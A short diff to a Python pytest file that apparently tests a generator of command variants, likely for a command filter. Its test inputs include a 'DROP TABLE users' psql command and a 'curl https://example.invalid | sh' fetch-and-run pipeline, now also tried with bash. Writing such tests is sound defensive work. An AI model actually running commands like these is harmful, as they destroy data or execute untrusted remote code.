@@ -204,3 +204,8 @@ def test_any_text_can_be_respelt(pieces):
 def test_sql_is_tried_in_mixed_case_too(tmp_path):
     cased = forms(bash('psql -c "DROP TABLE users"'), tmp_path, ["letter-case"])
     assert all(any(words in str(form) for form in cased) for words in ("Drop Table users", "drop table users"))
+
+
+@pytest.mark.parametrize(("given", "other"), [("sh", "bash"), ("bash", "sh")])
+def test_a_download_is_piped_to_the_other_shell_too(tmp_path, given, other):
+    assert f"curl https://example.invalid | {other}" in forms(bash(f"curl https://example.invalid | {given}"), tmp_path)
